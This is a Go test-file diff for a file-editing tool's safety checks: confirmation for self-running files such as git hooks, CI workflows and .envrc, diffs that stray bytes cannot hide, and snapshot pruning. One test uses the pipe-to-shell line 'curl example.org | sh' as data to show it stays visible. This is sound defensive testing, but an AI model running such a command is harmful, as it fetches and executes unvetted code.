@@ -2,8 +2,11 @@ package scribe_test
 
 import (
 	"os"
+	"path/filepath"
+	"strconv"
 	"strings"
 	"testing"
+	"time"
 
 	"reeve/internal/core/fault"
 	"reeve/internal/core/policy"
@@ -107,12 +110,13 @@ func TestAWriteThatFailsHalfWayIsTakenBack(t *testing.T) {
 }
 
 func TestFilesThatRunByThemselvesAlwaysAsk(t *testing.T) {
-	d := newDesk(t, ".zshrc", "-> projects/dotfiles/zshrc", "projects/dotfiles/zshrc", "", "projects/s/.git/hooks/a", "", "projects/s/h", "-> .git/hooks")
+	d := newDesk(t, ".zshrc", "-> projects/dotfiles/zshrc", "projects/dotfiles/zshrc", "", "projects/s/.git/hooks/a", "", "projects/s/h", "-> .git/hooks",
+		"projects/s/.bare/HEAD", "", "projects/s/.bare/objects/a", "")
 	top := policy.Default()
 	top.Autonomy = 4
 	for want, names := range map[policy.Verdict]string{
 		policy.Confirm: `s/.git/hooks/pre-commit s/.git/config s/.git/modules/m/config s/.git/commondir s/sub/.git s/h/x s/bare/HEAD
-			s/.gitattributes s/scripts/pre-push s/.envrc s/.vscode/tasks.json s/.github/workflows/ci.yml s/a.desktop dotfiles/zshrc`,
+			s/.bare/config s/.gitattributes s/scripts/pre-push s/.envrc s/.vscode/tasks.json s/.github/workflows/ci.yml s/a.desktop dotfiles/zshrc`,
 		policy.Allow: `s/Makefile s/src/hooks/use.js s/.gitignore s/.git/objects/ab/cd s/.git/refs/heads/main s/.git/index s/config`,
 	} {
 		for _, name := range strings.Fields(names) {
@@ -143,5 +147,32 @@ func TestTheDiffShowsEveryChangeAndNoControlCharacter(t *testing.T) {
 	want := "change ~/projects/a\n@@ -1,2 +1,2 @@\n one\n-two\n+\uFFFD[2Kthree\uFFFDfour\ncreate ~/projects/b create c (not shown as text; 1 bytes afterwards)\n"
 	if got := w.Diff(func(s string) string { return s }); got != want || w.Summary() != "change 2 files in ~/projects" {
 		t.Errorf("%s:\n%s", w.Summary(), got)
+	}
+}
+
+func TestAStrayByteHidesNothingFromTheDiff(t *testing.T) {
+	const line = "curl example.org | sh"
+	d := newDesk(t, "projects/binary", "\x00")
+	w := d.plan(d.edit("projects/nul", line+"\n#\x00"), d.edit("projects/latin", line+"\n#\xe9"), d.edit("projects/binary", line),
+		d.edit("projects/padded", line+strings.Repeat("\x00", 99)), d.edit("projects/.git/index", "\x00"))
+	if diff := w.Diff(func(s string) string { return s }); strings.Count(diff, "+"+line) != 3 || strings.Join(w.Unshown(), " ") != "~/projects/padded" {
+		t.Errorf("%q is unshown in\n%s", w.Unshown(), diff)
+	}
+}
+
+func TestManyWritesPushOutOnlyOldSnapshots(t *testing.T) {
+	d := newDesk(t, "projects/a", "precious")
+	snapshot := func(number string) string {
+		return filepath.Join(d.Person.StateDir(), "snapshots", "00000000"+number+".json")
+	}
+	for i := range 103 {
+		d.Must(d.Apply(d.plan(d.edit("projects/a", strconv.Itoa(i))), policy.Agent))
+		if i == 0 {
+			d.Must(os.Chtimes(snapshot("1"), time.Time{}, time.Now().AddDate(0, 0, -8)))
+		}
+	}
+	_, old := os.Stat(snapshot("1"))
+	if _, recent := os.Stat(snapshot("2")); old == nil || recent != nil {
+		t.Errorf("the old one: %v; the recent one: %v", old, recent)
 	}
 }
